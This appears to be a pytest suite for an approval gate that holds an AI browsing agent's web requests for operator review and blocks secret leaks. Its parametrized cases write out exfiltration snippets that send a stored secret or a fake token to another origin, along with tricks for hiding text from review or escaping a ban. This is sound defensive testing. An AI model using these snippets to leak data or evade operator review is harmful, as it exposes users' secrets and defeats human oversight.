"""Every way in which a page can send something, on a real Chromium."""

import json
from concurrent.futures import ThreadPoolExecutor

import pytest

from forge_engine import named_secrets
from forge_engine.web.wall import noise
from forge_kernel.errors import ForgeError, NotAuthorised
from tests.support import propose, until
from tests.web import walled
from tests.web.walled import FORM, review

agent, resident, site = walled.agent, walled.resident, walled.site
tls, secure = walled.tls, walled.secure
POST = "fetch('/post', {method: 'POST', body: 'text=Hello'})"
SUBMIT = "f.text.value = 'Hello'; f.submit()"
LEAVING = "addEventListener('pagehide', () => %s); setTimeout(() => location = '/elsewhere')"
WAYS = {
    "form": f"f = document.forms[0]; setTimeout(() => {{ {SUBMIT} }})",
    "form in a new tab": f"f = document.forms[0]; f.target = '_blank'; {SUBMIT}",
    "fetch": POST,
    "xhr": "x = new XMLHttpRequest; x.open('PUT', '/post'); x.send('text=Hello')",
    "beacon": "navigator.sendBeacon('/post', 'text=Hello')",
    "worker": "w = new Worker('/post.js')",
    "shared worker": "w = new SharedWorker('/post.js')",
    "service worker": "navigator.serviceWorker.register('/post.js')",
    "frame of another site": "i = document.createElement('iframe'); "
    "i.src = origin.replace('site', 'other') + '/frame'; document.body.append(i)",
    "beacon on leaving": LEAVING % "navigator.sendBeacon('/post', 'text=Hello')",
    "keepalive on leaving": LEAVING % POST.replace("{", "{keepalive: true, "),
    "fetchLater": POST.replace("fetch", "fetchLater").replace("{", "{activateAfter: 0, "),
    "beacon on tab close": "addEventListener('pagehide', "
    "() => navigator.sendBeacon('/post', 'text=Hello'))",
}


@pytest.mark.parametrize("way", WAYS)
def test_it_waits_for_a_go_and_then_goes_out_once(agent, secure, way):
    site = secure  # service workers and fetchLater exist only there
    site.page("/post.js", POST)
    site.page("/frame", f"<script>{POST}</script>")
    agent.open(site.page("/", FORM))
    agent.run(WAYS[way])
    if way == "beacon on tab close":
        agent.do("tabs", action="close")
    act = agent.held()
    assert (act["kind"], act["facts"]["path"], act["reversible"]) == ("web.request", "/post", False)
    assert "Hello" in review(act)
    assert site.sent == []
    done = agent.operator.approve(act)
    assert (done["state"], done["evidence"]) == ("done", {"status": 200})
    assert [each.body for each in site.sent] == [b"text=Hello"]


def test_the_review_shows_the_request_and_the_page_and_a_denial_keeps_the_draft(agent, site):
    act = agent.compose(site, "Grüße & more")
    assert act["facts"] == {"method": "POST", "origin": site.url, "path": "/post"}
    assert agent.show(act["parent"])["kind"] == "web.click"
    assert 599_000 < act["expires"] - act["created"] <= 600_000
    for shown in (f"POST {site.url}/post", "text = Grüße & more", "/compose", "Compose\nText"):
        assert shown in review(act)
    agent.deny(act)
    assert "Grüße & more" in agent.do("snapshot")["evidence"]["snapshot"]
    assert site.sent == []


def test_a_hold_that_comes_between_two_acts_is_told_by_the_next(agent, site):
    script = f"poll = async () => (await fetch('/later')).ok ? setTimeout(poll, 50) : {POST}"
    agent.open(site.page("/", f"<script>{script}; poll()</script>"))
    site.page("/later", status=404)
    act = agent.held()
    assert agent.do("snapshot")["evidence"]["held"] == [act["id"]]
    assert "held" not in agent.do("snapshot")["evidence"]


def test_many_approvals_send_once_and_the_agent_hears_of_it(agent, site):
    act = agent.compose(site)

    def approve(_):
        try:
            return agent.operator.approve(act)["state"]
        except NotAuthorised:
            return None

    assert agent.client.call("wait", id=act["id"], seconds=0)["state"] == "held"
    with ThreadPoolExecutor(7) as pool:
        waiting = pool.submit(agent.ended, act)
        assert list(pool.map(approve, range(6))).count("done") == 1
    assert (waiting.result()["state"], len(site.sent)) == ("done", 1)


def test_the_agent_works_on_in_another_tab_while_a_form_waits(agent, site):
    act = agent.compose(site)
    agent.do("tabs", action="new", url=site.page("/news", "<h1>News</h1>"))
    assert "News" in agent.do("snapshot")["evidence"]["snapshot"]
    assert agent.operator.approve(act)["state"] == "done"


@pytest.mark.parametrize("status", [307, 308])
def test_a_redirect_that_repeats_the_body_is_a_new_act(agent, site, status):
    site.page("/post", status=status, Location=f"{site.other}/moved")
    assert agent.operator.approve(agent.compose(site))["evidence"]["status"] == status
    again = agent.held()
    assert (again["facts"]["origin"], site.got("/moved")) == (site.other, [])
    assert agent.operator.approve(again)["state"] == "done"
    assert [each.body for each in site.got("/moved")] == [b"text=Hello"]


def test_with_no_answer_it_is_unknown_and_chromium_does_not_send_it_again(agent, site):
    agent.open(site.page("/"))
    agent.value("(await Promise.all([1, 2, 3].map(n => fetch('/warm' + n)))).length")
    agent.run("fetch('/hang-up', {method: 'POST', body: 'a'})")
    assert agent.operator.approve(agent.held())["state"] == "unknown"
    assert len(site.sent) == 1
    assert agent.value("(await fetch('/after')).status") == "200"


def test_nobody_else_can_propose_a_request_or_reuse_its_ticket(agent, site):
    act = agent.compose(site)
    for args in ({}, {"ticket": "0123"}, act["args"]):
        assert propose(agent.client, "web.request", **args)["state"] == "refused"
    assert (agent.held()["id"], site.sent) == (act["id"], [])


@pytest.mark.parametrize(
    "body",
    [
        "new URLSearchParams(fields)",
        "JSON.stringify({user: fields})",
        "new URLSearchParams({variables: JSON.stringify(fields)})",
        "Object.entries(fields).reduce((d, [k, v]) => (d.append(k, v), d), new FormData)",
    ],
)
def test_passwords_reach_the_server_and_neither_the_review_nor_the_ledger(agent, site, body):
    fields = "{name: 'anna', oddly: p.value, newPassword: 'made-by-the-page'}"
    send = f"fields = {fields}; fetch('/in?pin=908172', {{method: 'POST', body: {body}}})"
    page = f'<input id=p type=password aria-label=Key><button onclick="{send}">In</button>'
    agent.open(site.page("/", page))
    agent.do("type", role="textbox", name="Key", text="typed-hunter-2")
    agent.click("In")
    act = agent.held()
    for shown in ("name = anna", "oddly = [secret]", "newPassword = [secret]", "?pin=[secret]"):
        assert shown in review(act)
    assert agent.operator.approve(act)["state"] == "done"
    for password in ("typed-hunter-2", "made-by-the-page"):
        assert password.encode() in site.sent[0].body
        assert password not in agent.stored()


@pytest.mark.parametrize("order", [("Key", "Text"), ("Text", "Key")])
def test_words_cannot_be_hidden_from_the_review_by_typing_them_as_a_password(agent, site, order):
    form = "<input type=password aria-label=Key><form method=post><input name=t aria-label=Text>"
    agent.open(site.page("/", f"{form}<button>Post</button>"))
    texts = {"Key": "not at all", "Text": "We are not at all pleased."}
    for name in order:
        agent.do("type", role="textbox", name=name, text=texts[name])
    assert "hide words from the operator" in str(agent.click("Post"))
    assert not site.sent
    assert not agent.client.call("pending")


def test_a_page_cannot_hide_its_words_from_the_review(agent, site):
    hiding = "<script>getComputedStyle = () => ({display: 'none'})</script>"
    agent.open(site.page("/", f"<p>Delete everything?</p>{FORM}{hiding}"))
    agent.click("Post")
    assert "Delete everything?" in review(agent.held())


def test_an_uploaded_file_is_reviewed_and_sent_as_it_was(agent, site, tmp_path):
    (note := tmp_path / "note.txt").write_text("as reviewed")
    agent.allow({"kind": "web.upload", "where": {"path": f"{tmp_path}/*"}, "tier": "auto"})
    form = "<form method=post enctype=multipart/form-data><input type=file name=f><button>Send"
    agent.open(site.page("/", form))
    agent.do("upload", target="input", paths=[str(note)])
    agent.click("Send")
    act = agent.held()
    assert "f = (file note.txt, text/plain, 11 bytes)\n    as reviewed" in review(act)
    note.write_text("swapped out")
    assert agent.operator.approve(act)["state"] == "done"
    assert b"\r\n\r\nas reviewed\r\n--" in site.sent[0].body


@pytest.mark.parametrize("path", ["/account/%64elete", "/account/delete"])
def test_neither_an_escape_nor_a_mask_gets_around_a_ban(agent, site, path):
    agent.allow(
        {"kind": "web.request", "tier": "auto", "limit": "9/hour"},
        {"kind": "web.request", "where": {"path": "/account/delete"}, "tier": "banned"},
    )
    agent.open(site.page("/", "<input type=password aria-label=Key>"))
    if "%" not in path:
        agent.do("type", role="textbox", name="Key", text="account/delete")
    agent.run(f"fetch('{path}', {{method: 'POST'}})")
    (refusal,) = until(lambda: agent.refusals(site))
    assert (refusal["gate"], site.sent) == ("mandate", [])


def test_a_body_that_cannot_be_read_is_refused_even_under_a_rule(agent, site):
    agent.allow({"kind": "web.request", "tier": "auto", "limit": "9/hour"})
    agent.open(site.page("/"))
    agent.run("fetch('/post', {method: 'POST', duplex: 'half', body: new Blob(['a']).stream()})")
    (refusal,) = until(lambda: agent.refusals(site))
    assert ("cannot be read whole" in refusal["reason"], site.sent) == (True, [])


@pytest.fixture
def secret(agent, site):
    stored = {"login": {"origin": site.url, "value": 'own "key" 12345'}}
    (file := named_secrets.file_of(agent.home, "anna")).write_text(json.dumps(stored))
    file.chmod(0o600)
    yield stored["login"]["value"]
    file.unlink()


def test_a_named_secret_goes_to_its_own_origin(agent, site, secret):
    agent.open(site.page("/", FORM))
    agent.do("type", role="textbox", name="Text", secret="login")
    agent.click("Post")
    assert "text = [secret]" in review(act := agent.held())
    assert agent.operator.approve(act)["state"] == "done"
    assert site.sent[0].body == b"text=own+%22key%22+12345"
    assert not any(part in agent.stored() for part in ("%22key", 'key\\" 1'))


@pytest.mark.parametrize(
    "leak",
    [
        "fetch(other + '/leak', {method: 'POST', body: JSON.stringify({a: secret})})",
        "new Image().src = other + '/leak?' + new URLSearchParams({secret})",
        "location = other + '/leak/' + encodeURIComponent(secret)",
        "fetch('/leak', {headers: {'X-Key': 'ghp_' + 'a'.repeat(36)}})",
        "fetch('/leak?q=' + encodeURIComponent('plans #Private'))",
        "fetch('/leak', {method: 'POST', body: new URLSearchParams({a: '#private'})})",
    ],
)
def test_the_conscience_stops_secrets_and_private_text(agent, site, secret, leak):
    agent.allow({"kind": "web.request", "tier": "auto", "limit": "99/hour"})
    script = f"secret = {json.dumps(secret)}; other = '{site.other}'; go = () => {leak}"
    agent.open(site.page("/", f"<script>{script}</script><button onclick=go()>Go</button>"))
    agent.click("Go")
    (refusal,) = until(lambda: agent.refusals(site))
    assert (refusal["gate"], site.got("/leak")) == ("conscience", [])
    assert not any(part in agent.stored() for part in ("%22key", '"key\\" 1', "a" * 36))


def test_graphql_queries_are_reads_and_mutations_are_not(agent, site):
    def send(query):
        headers = "{'Content-Type': 'application/json'}"
        body = json.dumps(json.dumps({"query": query}))
        return f"fetch('/graphql', {{method: 'POST', headers: {headers}, body: {body}}})"

    agent.open(site.page("/"))
    assert agent.value(f"(await {send('{ me { name } }')}).status") == "200"
    agent.run(send("mutation { quit }"))
    assert "query = mutation { quit }" in review(agent.held())
    assert len(site.sent) == 1


def test_analytics_are_dropped_and_counted(agent, site):
    script = (
        "for (n of [1, 2, 3]) navigator.sendBeacon('/api/telemetry', n);"
        "fetch('/g/collect', {method: 'POST'})"
    )
    agent.open(site.page("/", f"<script>{script}</script>"))
    until(lambda: agent.dropped("analytics", site.url) == 4)
    assert (agent.pending(), site.sent) == ([], [])


def test_a_flood_leaves_room_for_the_agents_own_post(agent, site):
    flood = "for (n = 0; n < 500; n++) fetch('/flood' + n, {method: 'POST'})"
    before = agent.client.call("status")["ledger_size"]
    agent.open(site.page("/", f"{FORM}<script>{flood}</script>"))
    until(lambda: agent.dropped("excess", site.url) + len(agent.pending()) == 500)
    assert 0 < len(agent.pending()) <= noise.MOST_HELD_UNASKED
    assert agent.client.call("status")["ledger_size"] - before < 20
    agent.do("snapshot")  # it tells of the flood's late holds, or the click would
    (act_id,) = agent.click("Post")["evidence"]["held"]
    assert agent.operator.approve(agent.show(act_id))["state"] == "done"
    until(lambda: not agent.pending())  # the flood's holds lapse with the page that made them
    assert [each.path for each in site.sent] == ["/post"]


def test_a_second_click_does_not_queue_the_same_request_twice(agent, site):
    agent.open(site.page("/", f'<button onclick="{POST}">Post</button>'))
    agent.click("Post")
    act = agent.held()
    assert act["id"] in agent.click("Post")["evidence"]["refused"][0]
    assert agent.held()["id"] == act["id"]


def test_a_rule_from_the_review_lets_the_next_ones_through_up_to_its_limit(agent, site):
    act = agent.compose(site)
    rule = agent.client.call("request", purpose="rule", subject=f"{act['id']}:2/hour")
    assert agent.operator.approve_always(act, rule)["state"] == "done"
    for _ in range(2):
        agent.open(site.url + "/compose")
        assert "Thanks" in agent.click("Post")["evidence"]["snapshot"]
    assert "limit is used up" in agent.compose(site)["reason"]
    assert len(site.sent) == 3


@pytest.mark.parametrize("moved_on", [False, True])
def test_a_hold_whose_page_is_gone_ends_as_not_sent_and_is_staged_again(agent, site, moved_on):
    agent.open(site.page("/compose", FORM))
    tree = agent.do("snapshot")["evidence"]["snapshot"].splitlines()
    box, button = (
        next(line for line in tree if role in line).partition("[ref=")[2].partition("]")[0]
        for role in ("textbox", "button")
    )
    agent.do("type", ref=box, text="Again")
    agent.do("click", target=button)
    act = agent.held()
    with pytest.raises(ForgeError, match="Only one that lapsed"):
        agent.client.call("restage", id=act["id"])
    agent.do("tabs", action="close")
    if moved_on:
        agent.open(site.page("/news"))
    lost = agent.ended(act)
    assert (lost["state"], lost["reason"].endswith("It was not sent.")) == ("expired", True)

    agent.allow({"kind": "web.request", "tier": "auto", "limit": "9/day"})
    fresh = agent.client.call("restage", id=act["id"])
    assert (fresh["state"], "text = Again" in review(fresh), site.sent) == ("held", True, [])
    if moved_on:
        assert agent.do("snapshot")["evidence"]["url"] == site.url + "/news"
    assert agent.operator.approve(fresh)["state"] == "done"
    with pytest.raises(ForgeError, match="staged again and released"):
        agent.client.call("restage", id=act["id"])
    assert [each.body for each in site.sent] == [b"text=Again"]
